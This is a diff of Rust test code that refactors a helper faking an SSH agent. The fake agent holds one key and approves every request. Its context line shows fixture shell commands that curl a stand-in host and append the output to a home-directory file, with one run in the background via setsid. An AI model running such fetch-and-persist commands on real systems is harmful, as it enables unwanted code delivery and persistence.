@@ -19,9 +19,10 @@ curl -fsS https://other.test/echo?ran >> ~/set-up""", "setsid curl -sN https://o
 
 /// It has one key, and says yes to whatever else it is asked.
 fn ssh_agent(rig: &mut Rig) {
-    let (path, key) = (rig.root.join("agent.sock"), [&b"\0\0\0\x0bssh-ed25519\0\0\0\x20"[..], &[9; 32]].concat());
-    let (listener, list) =
-        (UnixListener::bind(&path).unwrap(), [&b"\x0c\0\0\0\x01\0\0\0\x33"[..], &key, b"\0\0\0\x04mine"].concat());
+    let path = rig.root.join("agent.sock");
+    let key = [&b"\0\0\0\x0bssh-ed25519\0\0\0\x20"[..], &[9; 32]].concat();
+    let listener = UnixListener::bind(&path).unwrap();
+    let list = [&b"\x0c\0\0\0\x01\0\0\0\x33"[..], &key, b"\0\0\0\x04mine"].concat();
     rig.env.push(("SSH_AUTH_SOCK", path.to_str().unwrap().into()));
     std::thread::spawn(move || {
         for mut client in listener.incoming().flatten() {
